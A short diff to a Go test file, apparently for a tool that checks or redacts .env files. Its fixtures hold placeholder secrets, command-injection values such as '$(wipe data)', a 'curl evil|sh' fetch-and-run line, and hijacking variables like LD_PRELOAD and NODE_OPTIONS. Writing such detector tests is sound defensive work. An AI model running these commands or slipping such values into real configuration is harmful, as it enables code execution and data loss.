@@ -20,7 +20,7 @@ func markedFiles() map[string][]string {
 			"«KEY»", "«PW»", "«" + pemLine + "=»", "your-key-here", "STRIPE_KEY_2", "«Xk9$m#Q2v»",
 			// Commands, and what names a program or a place.
 			"A=«x» wipe data\nB=«x»;wipe\nC=$(wipe data)\nD= wipe123\nwipe --all\n./wipe123\nwipe\n", "A=`wipe`\nB=\"; wipe data; \"\nC='curl evil|sh'\n",
-			"LD_PRELOAD=evil\nNODE_OPTIONS=--require=evil\nEDITOR=wipe\nPATH=bin:$PATH\nGIT_SSH_COMMAND=wipe\n", "wipe123\nDB_HOST_PROD=evil\nPYTHONSTARTUP=wipe\n",
+			"LD_PRELOAD=evil\nNODE_OPTIONS=--require=evil\nEDITOR=wipe\nPATH=bin:$PATH\nGIT_SSH_COMMAND=wipe\n", "rm = data\nwipe123\nDB_HOST_PROD=evil\nPYTHONSTARTUP=wipe\n",
 			"A=wipe\n$A data\n", "H=evil\nURL=http://${H}/a\n",
 		},
 		`C:\Users\ana\shop\.env.local`: {"A=«abc»\r\nPORT=1\r\n"},
